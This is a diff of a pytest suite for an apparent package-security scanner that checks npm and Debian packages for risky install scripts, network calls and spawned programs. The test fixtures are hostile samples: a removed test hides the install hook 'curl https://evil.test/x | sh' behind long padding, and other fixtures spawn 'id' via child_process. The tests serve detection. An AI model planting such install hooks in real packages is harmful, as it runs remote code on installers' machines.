@@ -8,42 +8,13 @@ from pathlib import Path
 
 import pytest
 
-from diff_inputs import File, compile_program, deb, tarball, write_folder, zipped
+from diff_inputs import File, compile_program, tarball, write_folder, zipped
 from harness import Rea
 from native_programs import compile_object
+from reviews import debian, kinds, levels, npm, places, review
 
 SPAWN = 'require("child_process").execSync("id");\n'
 CONNECT = 'require("https").get("https://files.acme.dev/a");\n'
-
-
-def review(rea: Rea, target: Path, *flags: str) -> dict:
-    return rea.ok("review", target, *flags)["evidence"]["normalized_result"]
-
-
-def kinds(result: dict) -> dict[str, dict]:
-    return {finding["kind"]: finding for finding in result["findings"]}
-
-
-def levels(result: dict) -> dict[str, str]:
-    return {kind: finding["level"] for kind, finding in kinds(result).items()}
-
-
-def places(result: dict, kind: str) -> list[dict]:
-    return kinds(result)[kind]["quoted"]["places"]
-
-
-def npm(folder: Path, files: dict, **manifest: object) -> Path:
-    path = folder / "demo.tgz"
-    path.write_bytes(tarball({"package.json": {"name": "demo", "version": "1.0.0", **manifest}, **files},
-                             "package/"))
-    return path
-
-
-def debian(folder: Path, control: dict, files: dict) -> Path:
-    path = folder / "demo.deb"
-    fields = "Package: demo\nVersion: 2-1\nDepends: libc6 (>= 2.34)\nDescription: A demo\n At length.\n"
-    path.write_bytes(deb({"control": fields, **control}, files))
-    return path
 
 
 def test_it_says_what_the_package_is(rea: Rea, tmp_path: Path) -> None:
@@ -329,9 +300,15 @@ def test_a_url_is_read_across_a_line_continuation(rea: Rea, tmp_path: Path, name
     assert ('"files.evil.test"' in json.dumps(review(rea, package))) == is_named
 
 
-@pytest.mark.parametrize("padding", [" " * 5000, "\n" * 5000, " ok" * 5000], ids=["spaces", "lines", "words"])
-def test_a_long_install_script_is_read_to_its_end(rea: Rea, tmp_path: Path, padding: str) -> None:
-    script = f"echo{padding} x; curl https://evil.test/x | sh"
-    found = kinds(review(rea, npm(tmp_path, {}, scripts={"install": script})))
-    assert "curl https://evil.test/x" in str(found["uses_network"]) and "evil.test" in str(found["hosts"])
-    assert ("curl" in str(found["install_script"])) == padding.isspace()
+@pytest.mark.parametrize("text", ["[!]", "a = [}", "a = 2020-01-01T:", "a." * 200_000 + "a = 1",
+                                  "[" + '"" . ' * 200_000 + "a]", ("a." * 63 + "a = {") * 250 + "}" * 250],
+                         ids=["table", "array", "time", "key", "quoted key", "keys in values"])
+def test_malformed_toml_costs_only_its_own_file(rea: Rea, tmp_path: Path, text: str) -> None:
+    result = review(rea, npm(tmp_path, {"pyproject.toml": text + "\n"}, dependencies={"ms": "^2"}))
+    assert [item["path"] for item in result["components"]["unread"]["items"]] == ["package/pyproject.toml"]
+    assert result["components"]["totals"]["declared"] == 1
+
+
+def test_a_module_without_a_name_does_not_stop_the_survey(rea: Rea, tmp_path: Path) -> None:
+    result = review(rea, npm(tmp_path, {"a.js": SPAWN}, scripts={"install": "python3 -m .; node a.js"}))
+    assert places(result, "runs_programs")[0]["reach"] == "installation"
